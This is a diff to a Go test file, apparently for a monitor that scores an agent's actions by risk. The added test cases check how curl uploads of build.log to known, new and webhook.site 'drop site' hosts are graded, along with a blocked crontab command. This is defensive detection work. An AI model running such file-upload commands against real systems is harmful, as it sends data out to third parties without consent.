@@ -49,7 +49,20 @@ func TestWhatIsUsualDropsToLow(t *testing.T) {
 		{"never let through", 3, 0, func(s *scene) {
 			s.result(s.exec("crontab jobs"), "exec", record.Blocked, command("crontab jobs"))
 		}, job, "medium schedule "},
-		{"a known destination", 1, 0, func(s *scene) { s.send("1009", "hello") }, forwards("1009"),
+		{"with another timeout", 3, 0, job, func(s *scene) {
+			s.use("exec", map[string]any{"command": "crontab jobs", "timeout": 90}, "", 0)
+		}, "low schedule habit"},
+		{"a file to a known host", 1, 0, runs("curl -d ping https://a.example"), runs("curl -T build.log https://a.example"),
+			"low send-data known destination"},
+		{"a file to a new host", 1, 0, runs("curl -d ping https://a.example"), runs("curl -T build.log https://b.example"),
+			"medium send-data "},
+		{"a file to a host that was only read", 3, 0, runs("curl https://a.example"), runs("curl -T build.log https://a.example"),
+			"medium send-data "},
+		{"a drop site", 3, 0, runs("curl -d a https://webhook.site/a"), runs("curl -T build.log https://webhook.site/b"),
+			"medium drop-site "},
+		{"private text to someone barely known", 1, 0, func(s *scene) { s.send("1009", "hello") }, forwards("1009"),
+			"medium forward-private "},
+		{"a known destination", 3, 0, func(s *scene) { s.send("1009", "hello") }, forwards("1009"),
 			"low forward-private known destination"},
 		{"a new destination", 5, 0, forwards("1009"), forwards("1010"), "medium forward-private "},
 		{"secrets to a known destination", 5, 0, forwards("1009"), func(s *scene) {
